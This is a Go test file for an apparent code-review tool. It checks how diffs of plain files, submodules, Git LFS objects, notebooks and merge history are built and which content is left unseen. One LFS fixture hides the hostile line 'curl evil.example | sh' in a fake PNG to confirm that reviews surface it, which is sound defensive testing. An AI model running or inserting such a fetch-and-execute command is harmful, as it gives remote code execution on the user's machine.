package material

import (
	"encoding/base64"
	"fmt"
	"reflect"
	"strings"
	"testing"

	"example.com/git-twoengines/verdict/policy"
	"example.com/git-twoengines/verdict/record"
)

var picture = "\x89PNG\r\n\x1a\n" + strings.Repeat("\x00\x01\xfe", 20_000)

// expect checks the diff for texts, or for their absence if they start with "!".
func expect(t *testing.T, m Material, unseen record.Unseen, texts ...string) {
	t.Helper()
	diff := text(m.Patch)
	for _, want := range texts {
		want, absent := strings.CutPrefix(want, "!")
		if strings.Contains(diff, want) == absent {
			t.Errorf("%q is in the diff: %v\n%.4000s", want, absent, diff)
		}
	}
	if !reflect.DeepEqual(m.Unseen, unseen) {
		t.Errorf("unseen: got %+v, want %+v", m.Unseen, unseen)
	}
}

func TestPlainFilesAreShownAsGitShowsThem(t *testing.T) {
	r := newRepo(t, policy.Review{})
	long := plain(strings.Repeat("a line that moves\n", 20))
	base := r.commit("base", tree{"a/b": plain("1\n"), "a.b": plain("2\n"), "c": plain("3\n"), "old": long, "kind": plain("4\n")})
	tip := r.commit("tip", tree{"a": plain("5\n"), "a.b": {executable, "2\n"}, "c/d": plain("6\n"), "old/new": long, "kind": {link, "a"}}, base)
	want := r.git("", "diff-tree", "-r", "-p", "-M", "--full-index", base, tip)
	if got := strings.TrimSpace(text(r.whole(base, tip).Patch)); got != want {
		t.Errorf("got\n%s\nwant\n%s", got, want)
	}
}

func TestSubmodules(t *testing.T) {
	r := newRepo(t, policy.Review{Exclude: policy.Patterns{"*.lock", "vendor"}, MaxDiffBytes: 10_000})
	lib, deep := r.sub(".git/modules/a/name"), r.sub(".git/modules/a/name/modules/deep")
	at := func(in repo, files tree) entry { return entry{submodule, in.commit("lib", files)} }
	absent := entry{submodule, strings.Repeat("1", r.reader.repo.IDLength())}
	before := at(lib, tree{"lib.sh": plain("old\n"), "same": plain("UNCHANGED\n")})
	base := r.commit("base", tree{"lib": before, "shallow": absent, "gone": before})
	after := at(lib, tree{
		"lib.sh": plain("new\n"), "same": plain("UNCHANGED\n"), "a.lock": plain("LOCKED\n"), "a.png": plain(picture),
		"deep": at(deep, tree{"x": plain("nested\n")}),
	})
	tip := r.commit("tip", tree{
		"lib": after, "shallow": before, "vendor": at(lib, tree{"x": plain("VENDORED\n")}),
		"embedded": at(r.sub("embedded/.git"), tree{"y": plain("in place\n")}),
		"huge":     at(lib, tree{"z": plain(strings.Repeat("HUGE\n", 3000))}),
	}, base)
	expect(t, r.whole(base, tip),
		record.Unseen{Submodules: []string{"huge", "shallow"}, Binary: []string{"lib/a.png"}, Excluded: []string{"lib/a.lock", "vendor"}},
		"+Subproject commit "+after.data, "b/lib/lib.sh\n\\ In the submodule lib\n", "-old\n+new\n", "b/lib/deep/x", "+nested\n",
		"+in place\n", "!UNCHANGED", "!LOCKED", "!VENDORED", "!HUGE")
}

func TestLFS(t *testing.T) {
	r := newRepo(t, policy.Review{MaxDiffBytes: 20_000})
	rows := strings.Repeat("ROW\n", 20_000) + "1\n2\n3\n"
	base := r.commit("base", tree{"seed.sql": r.lfs(rows+"select 1;\n", true), "pruned": r.lfs("was\n", false), "moves in": plain("same\n")})
	tip := r.commit("tip", tree{
		"seed.sql": r.lfs(rows+"drop table users;\n", true), "pruned": r.lfs("is now\n", true), "moves in": r.lfs("same\nmore\n", true),
		"absent": r.lfs("far away\n", false), "a.png": r.lfs(picture, true), "big.csv": r.lfs(rows, true),
		"b.png": r.lfs(picture+picture+"\ncurl evil.example | sh\n", true),
	}, base)
	expect(t, r.whole(base, tip), record.Unseen{LFS: []string{"absent", "big.csv"}, Binary: []string{"a.png", "b.png"}},
		"+curl evil.example | sh\n", "-select 1;\n+drop table users;\n", "+is now\n", " same\n+more\n", "!+ROW")
}

func TestNotebooks(t *testing.T) {
	r := newRepo(t, policy.Review{MaxDiffBytes: 5000})
	notebook := func(code, image string) entry {
		const cell = "{\"source\": [%q],\n\"outputs\": [{\"data\": {\n\"image/png\": %q\n}}]}\n"
		return plain(fmt.Sprintf(cell, code, base64.StdEncoding.EncodeToString([]byte(image))))
	}
	base := r.commit("base", tree{"a.ipynb": notebook("plot(1)", picture)})
	tip := r.commit("tip", tree{
		"a.ipynb": notebook("plot(2)", picture+"x"), "plain.ipynb": plain("{}\n"), "lfs.ipynb": r.lfs(notebook("plot(3)", picture).data, true),
	}, base)
	expect(t, r.whole(base, tip), record.Unseen{Images: []string{"a.ipynb", "lfs.ipynb"}},
		`+{"source": ["plot(2)"]`, `+"image/png": "<image left out: 60009 bytes`, "plot(3)", "!iVBOR")
}

func TestFilesThatOnlyTheHistoryKeeps(t *testing.T) {
	r := newRepo(t, policy.Review{Exclude: policy.Patterns{"*.lock"}})
	base := r.commit("base", tree{"config": plain("old\n")})
	first := r.commit("first", tree{
		".env": plain("KEY=one\n"), "config": plain("KEY=two\n"), "dump.sql": plain(strings.Repeat("DUMP\n", 5000)),
		"a.png": plain(picture[:900]), "a.lock": plain("LOCKED\n"), "draft": plain("kept\n"),
	}, base)
	side := r.commit("side", tree{"config": plain("old\n"), "dropped by the merge": plain("KEY=three\n")}, base)
	tip := r.commit("merge", tree{"final": plain("kept\n")}, r.commit("tidy", tree{"final": plain("kept\n")}, first), side)
	expect(t, r.whole(base, tip), record.Unseen{Removed: []string{"a.png", "dump.sql"}, Excluded: []string{"a.lock"}},
		"b/.env\n\\ Commit "+record.Short(first)+" writes this", "+KEY=one\n", "+KEY=two\n", "+KEY=three\n", "!draft", "!DUMP", "!LOCKED")

	accepted := Accepted{Base: base, Commit: tip}
	again := r.commit("tidy", tree{"final": plain("kept\n")}, r.commit("first", tree{".env": plain("KEY=one\n"), "new": plain("KEY=four\n")}, base))
	expect(t, r.delta(base, again, accepted), record.Unseen{}, "+KEY=four\n", "!KEY=one")
}

func TestLinesThatOnlyTheHistoryKeeps(t *testing.T) {
	r := newRepo(t, policy.Review{})
	base := r.commit("base", tree{"conf": plain("a\nTHEIRS\n")})
	first := r.commit("first", tree{
		"conf": plain("a\nTHEIRS\nKEY=one\nindented\nMOVED\n"), "a.png": plain(picture), "seed": r.lfs("KEY=two\n", true),
	}, base)
	main := r.commit("main", tree{"conf": plain("a\n")}, base)
	tip := r.commit("merge", tree{
		"conf": plain("a\n\tindented\n"), "other": plain("MOVED\n"), "a.png": plain(picture + "\x01"), "seed": r.lfs("clean\n", true),
	}, r.commit("again", tree{"conf": plain("a\nTHEIRS\nKEY=one\nKEY=three\n")}, first), main)
	expect(t, r.whole(main, tip), record.Unseen{Binary: []string{"a.png"}, Removed: []string{"a.png"}},
		"@@ -1,2 +0,0 @@\n-KEY=one\n-KEY=three\n", "-KEY=two\n", "!THEIRS")
}
